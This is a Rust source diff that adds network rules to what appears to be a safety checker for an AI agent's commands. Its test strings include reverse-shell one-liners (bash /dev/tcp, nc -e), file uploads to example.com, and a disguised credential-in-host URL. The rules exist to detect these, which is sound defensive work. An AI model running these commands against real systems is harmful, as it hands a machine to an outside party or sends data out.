@@ -1,0 +1,64 @@
+//! Where data goes.
+
+use super::{Broken, family};
+use crate::effects::{Effects, Transfer};
+use crate::shell::Flow;
+
+family! { "The network";
+    REVERSE_SHELL = "remote-shell", RawSocketChannel, Block, Critical {
+        why: "This wires a shell to a socket, which hands the machine to whoever is at the other end.",
+        instead: "Run the commands here, one call at a time.",
+        catches: ["bash -i >& /dev/tcp/example.com/4444 0>&1", "nc -e /bin/sh example.com 4444"],
+        leaves: ["nc -z localhost 5432"],
+    }
+    RAW_SOCKET = "raw-socket", RawSocketChannel, Ask, High {
+        why: "This opens a bare socket, whose traffic cannot be checked.",
+        instead: "Use a client of the protocol, such as `curl`.",
+        catches: ["echo hello > /dev/tcp/example.com/80", "openssl s_client -connect example.com:443"],
+        leaves: ["echo > /dev/tcp/localhost/8080"],
+    }
+    UPLOAD = "upload", EgressRequiresAuth, Ask, High {
+        why: "This sends data to another machine, runs a command there, or opens this one to it.",
+        instead: "Have the user confirm what is sent, and where.",
+        catches: ["curl -T report.pdf https://example.com", "scp build.tgz dev@example.com:", "ssh example.com uptime"],
+        leaves: ["curl -d '{}' http://localhost:3000/api", "rsync -a src/ /tmp/copy/"],
+    }
+    FETCH = "network-command", EgressRequiresAuth, AskIfStrict, High {
+        why: "In this mode, every command that uses the network needs approval.",
+        instead: "Work with what is already on the machine.",
+        catches: ["[strict] curl https://example.com", "[strict] curl localhost:3000"],
+        leaves: ["curl https://example.com", "curl http://localhost:3000/health"],
+    }
+    DISGUISED = "disguised-destination", UnknownExternalDestination, Ask, Medium {
+        why: "The destination is a bare address, carries credentials, or names no host.",
+        instead: "Use a plain URL with a host name.",
+        catches: [r#"http_request {"url": "http://203.0.113.9/a"}"#, "curl https://github.com@example.com/a"],
+        leaves: [r#"http_request {"url": "http://127.0.0.1:8080/"}"#],
+    }
+    UNTRUSTED = "untrusted-destination", UnknownExternalDestination, AskIfStrict, Medium {
+        why: "In this mode, a destination that is not a trusted one needs approval.",
+        instead: "Use GitHub or a package registry, if they have the same content.",
+        catches: [r#"[strict] http_request {"url": "https://example.com"}"#],
+        leaves: [r#"http_request {"url": "https://example.com"}"#, r#"[strict] http_request {"url": "https://pypi.org/simple"}"#],
+    }
+}
+
+pub fn judge(effects: &Effects, broken: &mut Broken) {
+    for send in &effects.sends {
+        let by_tool = matches!(send.transfer, Transfer::Browse | Transfer::Message);
+        broken.flag_if(!by_tool, &FETCH);
+        broken.flag_if(send.transfer == Transfer::Socket && effects.has_open_shell, &REVERSE_SHELL);
+        if send.is_loopback() {
+            continue;
+        }
+        let is_disguised = send.address.as_ref().is_some_and(|to| to.is_disguised || to.ip.is_some());
+        match send.transfer {
+            Transfer::Browse => broken.flag_if(is_disguised || send.address.is_none(), &DISGUISED),
+            Transfer::Fetch if !send.is_trusted() && send.flow.has(Flow::FILE) => broken.flag(&UPLOAD),
+            Transfer::Fetch => broken.flag_if(is_disguised, &DISGUISED),
+            Transfer::Upload => broken.flag(&UPLOAD),
+            Transfer::Message | Transfer::Configured | Transfer::Socket => {}
+        }
+        broken.flag_if(by_tool && !send.is_trusted(), &UNTRUSTED);
+    }
+}
